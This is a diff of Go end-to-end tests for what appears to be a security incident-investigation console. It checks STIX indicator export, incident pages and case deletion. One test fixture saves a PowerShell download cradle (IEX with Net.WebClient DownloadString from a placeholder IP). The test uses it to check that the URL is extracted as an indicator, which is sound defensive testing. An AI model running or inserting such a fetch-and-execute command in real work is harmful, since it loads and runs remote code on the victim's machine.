@@ -146,7 +146,7 @@ func (c console) downloadsWhole() {
 	c.save("mail/a.ps1", []byte(`IEX (New-Object Net.WebClient).DownloadString('http://198.51.100.77/a.ps1')`))
 	c.save("mail/b.txt", []byte("minutes"))
 	id := c.visit(`{"kind":"file","paths":["mail"]}`)
-	c.contains(string(c.download("STIX", id+".stix.json")), "198.51.100.77")
+	c.contains(string(c.download("STIX", id+".stix.json")), "[url:value = 'http://198.51.100.77/a.ps1']")
 
 	id = c.visit(`{"kind":"incident","title":"決済が遅い"}`)
 	c.sees("h1", "決済が遅い")
@@ -181,4 +181,29 @@ func (c console) confirmsASecret() {
 		_, err := os.Stat(archive)
 		return err == nil
 	})
+}
+
+func (c console) deletes() {
+	log := c.save("doomed.log", bytes.ReplaceAll(c.read(c.breakIn()[1]), []byte("203.0.113.45"), []byte("198.51.100.99")))
+	c.open("/new?kind=alert")
+	c.pick(log)
+	id := c.investigate().Session
+	later := c.start(`{"kind":"alert","text":"198.51.100.99"}`)
+	c.ended(later)
+
+	c.click(`[title="Delete the case"]`, "")
+	c.sees("dialog", "1 stored input")
+	c.sees(`dialog a[href$="`+later+`"]`, "")
+	c.fitsAPhone()
+	c.click("dialog button", "Cancel")
+	c.want(200, "GET /api/v1/sessions/"+id, "")
+
+	c.click(`[title="Delete the case"]`, "")
+	c.click("dialog button", "Delete the case")
+	c.sees(`.cases a[href$="`+later+`"]`, "")
+	c.lacks(".cases b", "doomed.log")
+	c.want(404, "GET /api/v1/sessions/"+id, "")
+	if kept, _ := filepath.Glob(filepath.Join(c.home, "store", "blobs", "*", "*", "doomed.log")); len(kept) > 0 {
+		c.Errorf("the upload is left: %q", kept)
+	}
 }
